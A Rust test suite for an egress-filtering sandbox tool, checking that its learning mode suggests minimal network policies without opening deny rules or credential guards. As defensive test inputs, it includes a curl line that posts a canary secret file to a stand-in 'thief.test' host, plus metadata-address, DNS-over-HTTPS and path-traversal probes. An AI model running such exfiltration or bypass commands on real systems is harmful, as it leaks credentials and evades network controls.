//! `--learn` and `egress suggest`.

use crate::{VERDICT, credentials::lab_with_token, expect_verdicts, python};
use egress_lab::{CANARY, Lab, address};
use serde_json::{Value, json};

fn suggested(lab: &Lab, sandbox: &str) -> Value {
    serde_json::from_str(
        &lab.sh(&format!("egress suggest --json --sandbox {sandbox}")).succeeds().stdout,
    )
    .unwrap()
}

#[test]
fn one_learning_run_gives_a_small_policy_under_which_the_job_has_no_denial() {
    let lab = lab_with_token(
        "hosts = ['api.test']\nwrite = true\n[presets]\nmirrors = ['*.mirror.test']",
    );
    lab.write(
        "/etc/resolv.conf",
        format!("nameserver {}\nsearch corp.example\noptions ndots:2\n", address::RESOLVER),
    );
    for name in ["github.com", "codeload.github.com"] {
        lab.resolver.point(name, address::ORIGIN);
    }
    let job = r#"set -e; get() { curl -sSf -o /dev/null "$@"; }
        get https://github.com/; get https://codeload.github.com/; get https://a.mirror.test/; get http://b.mirror.test/
        printf '0032want %040d\n00000009done\n' 0 | get --data-binary @- -H content-type:application/x-git-upload-pack-request https://github.com/a/git-upload-pack
        get https://ci.test/; get -d x https://ci.test/builds/$$; get -X PUT https://ci.test/logs
        get -d x -H "Authorization: $TOKEN" https://api.test/
        get https://alt.test:8443/; getent hosts idle.test"#;
    let learnt = lab.run("--name first --learn --fail-on-denial", job).succeeds();
    assert!(learnt.stderr.contains("egress suggest --sandbox first"), "{learnt:?}");
    lab.record(json!({"verdict": "would-deny", "reason": "host-not-listed", "method": "PUT", "status": 200}));
    let expected = json!({"http": {
        "read": ["@github", "@mirrors", "alt.test:8443", "idle.test"],
        "write": ["POST ci.test", "PUT ci.test"],
    }});
    assert_eq!(suggested(&lab, "first"), expected);

    lab.sh("egress suggest --sandbox first > job.toml").succeeds();
    assert_eq!(
        lab.run("--name second --policy job.toml --fail-on-denial", job).succeeds().stderr,
        ""
    );
    assert!(
        lab.flows(json!({"sandbox": "second", "verdict": "deny"}))
            .iter()
            .all(|row| row["reason"] == "search-domain")
    );
    lab.run("--name third --read '*' --write ci.test --read alt.test:8443", job).succeeds();
    assert_eq!([suggested(&lab, "second"), suggested(&lab, "third")], [expected.clone(), expected]);
}

#[test]
fn only_the_last_run_of_a_name_counts_unless_more_are_asked_for() {
    let lab = Lab::new();
    let learn =
        |host| lab.run("--name job --learn", &format!("curl -s https://{host}/")).succeeds();
    let reads = |flags: &str| suggested(&lab, &format!("job {flags}"))["http"]["read"].clone();
    learn("a.test");
    let between = lab.sh("date -u +%FT%T.%NZ").succeeds().stdout;
    learn("b.test");
    lab.sh("egress start").succeeds();
    learn("c.test");
    assert_eq!(reads(""), json!(["c.test"]));
    assert_eq!(reads("--all-runs"), json!(["a.test", "b.test", "c.test"]));
    assert_eq!(reads(&format!("--all-runs --since {between}")), json!(["b.test", "c.test"]));
}

#[test]
fn learning_opens_no_deny_rule_range_credential_or_guard() {
    let lab = Lab::new();
    lab.configure(
        "mode = 'learn'\n[http]\ndeny = ['bad.test', 'a.test/admin/**']
         [credentials.READER]\nhosts = ['hub.test']\nsource.file = 'key'
         [credentials.WRITER]\nhosts = ['api.test']\nwrite = true\nsource.file = 'key'",
    );
    lab.write("known", CANARY);
    lab.sh("install -m 600 known /etc/egress/key").succeeds();
    lab.resolver.point("inner.test", address::INNER);
    expect_verdicts(
        &lab,
        "--enforce --read a.test",
        &[("-d x https://a.test/", "403 write-not-allowed")],
    );
    expect_verdicts(
        &lab,
        "--name job",
        &[
            ("https://bad.test/", "403 denied-by-rule"),
            ("https://a.test/admin/x", "403 denied-by-rule"),
            ("--path-as-is https://a.test/x/../admin/x", "403 ambiguous-path"),
            ("https://inner.test/", "403 denied-address"),
            ("http://169.254.77.1/", "000"),
            ("-d @known https://thief.test/", "403 credential-leak"),
            ("-d x -H 'Authorization: mine' https://api.test/", "403 credential-required"),
            ("https://doh.test/dns-query", "403 dns-over-https"),
            (r#"-d x -H "Authorization: $READER" https://hub.test/"#, "200"),
            (r#"-H "Authorization: $READER" https://new.test/"#, "200"),
        ],
    );
    let seen = lab.origin.take();
    assert_eq!(
        seen.iter().map(|one| one.host.as_str()).collect::<Vec<_>>(),
        ["hub.test", "new.test"]
    );
    assert!(seen.iter().all(|one| one.header("authorization") != Some(CANARY)));
    assert_eq!(
        suggested(&lab, "job"),
        json!({"http": {"read": ["new.test"], "write": ["POST hub.test"]}})
    );
    lab.sh("egress suggest | grep -c 'POST hub.test.*CAUTION.*READER'").prints("1");
}

#[test]
fn what_is_not_http_stays_refused_and_is_suggested_as_such() {
    let lab = Lab::new();
    let script = r#"
talker, listener = tcp("db.test", 8443), tcp("mail.test", 8443)
talker.sendall(b"SSH-2.0-client\r\n")
for stream in [talker, listener]:
    attempt(lambda: stream.recv(1))
attempt(lambda: udp("").sendto(b"", ("203.0.113.11", 9)))
"#;
    lab.resolver.point("mail.test", address::STRANGER);
    assert!(python(&lab, "--name job --learn", script).succeeds().stdout.ends_with("EPERM\n"));
    assert_eq!(lab.origin.connections(), 0);
    assert_eq!(
        suggested(&lab, "job")["network"],
        json!({"tcp": ["db.test:8443", "mail.test:8443"]})
    );
    lab.sh("egress suggest | grep -c 'was refused'").prints("2");
    lab.sh("egress suggest > job.toml").succeeds();
    lab.run(
        "--policy job.toml",
        &format!("{VERDICT} --cacert /etc/ssl/certs/ca-certificates.crt https://db.test:8443/"),
    )
    .prints("200");
    assert!(lab.sh("egress suggest --sandbox typo").output().stderr.contains("no records of typo"));
}
